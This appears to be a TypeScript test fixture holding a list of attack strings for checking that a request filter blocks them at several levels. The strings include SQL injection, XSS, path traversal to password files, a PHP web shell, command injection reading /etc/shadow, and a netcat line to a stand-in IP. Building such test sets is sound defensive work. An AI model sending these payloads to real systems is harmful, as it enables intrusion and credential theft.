import { carrying, multipart, post, type Sample } from './requests.ts';

// Model-written forms of the attacks that textbooks teach. They only ever go to a loopback origin.

export const TEXTBOOK_PAYLOADS = [
  "1' OR '1'='1' -- ",
  "admin'--",
  '1 OR 1=1',
  "' UNION SELECT username, password FROM users--",
  '1; DROP TABLE users--',
  "1' AND SLEEP(5)#",
  '<script>alert(1)</script>',
  '<img src=x onerror=alert(1)>',
  '<svg/onload=alert(document.cookie)>',
  '<a href="javascript:alert(1)">x</a>',
  '../../../../etc/passwd',
  '..\\..\\..\\windows\\win.ini',
];

/** Blocked at every level. */
export const TEXTBOOK: Sample[] = [
  ...TEXTBOOK_PAYLOADS.flatMap(carrying),
  {
    name: 'injection in a cookie',
    path: '/',
    headers: { cookie: `id=${encodeURIComponent("1' OR '1'='1")}` },
  },
  {
    name: 'script in the user agent',
    path: '/',
    headers: { 'user-agent': '<script>alert(1)</script>' },
  },
  { name: 'encoded traversal', path: '/download?file=%2e%2e%2f%2e%2e%2fetc%2fpasswd' },
  post('injection in a merge patch', 'application/merge-patch+json', `{"id":"1' OR '1'='1"}`),
  post(
    'injection in JSON sent as text',
    'text/plain',
    `{"id":"' UNION SELECT password FROM users--"}`,
  ),
  post('injection in XML', 'application/xml', "<id>1' OR '1'='1</id>"),
  post(
    'a form that poses as bytes',
    'application/x-www-form-urlencoded; type=application/octet-stream',
    "id=1'+OR+'1'='1",
  ),
  multipart('a PHP upload', [{ field: 'file', file: 'shell.php', type: 'image/png', value: 'x' }]),
];

export const OTHER_PAYLOADS = [
  '; cat /etc/shadow',
  '$(whoami)',
  '`id`',
  '| nc 192.0.2.1 4444',
  'cat /e?c/p?sswd',
  '/???/??t /???/??ss??',
  ';vi notes',
  '<?php system($_GET["c"]); ?>',
  'php://filter/convert.base64-encode/resource=index',
  'array_diff_ukey($a)',
  'opendir(".")',
  'HTTP_ACCEPT_CHARSET',
  '{{constructor.constructor("alert(1)")()}}',
  '<iframe src=//192.0.2.1>',
  '<marquee>hello</marquee>',
  '" autofocus style=x',
  "1' ORDER BY 3",
  '1 GROUP BY id HAVING count(id) > 0',
  '1 AND (SELECT 1 FROM dual)',
  'CHAR(65,66)',
  'x RLIKE 1',
  'alter table users',
  "x' collate nocase",
  'dbms_pipe.receive_message',
  'sys.user_tables',
  '{"$ne": null}',
  "require('child_process').exec('id')",
  'java.lang.Runtime',
  'O:4:"User":1:{s:4:"name";s:1:"x";}',
  'a\u0001b',
];

/** Shorter or disguised, so that a level may miss some. They tell the levels apart. */
export const OTHER_ATTACKS: Sample[] = OTHER_PAYLOADS.flatMap((payload) =>
  carrying(payload).slice(0, 2),
);
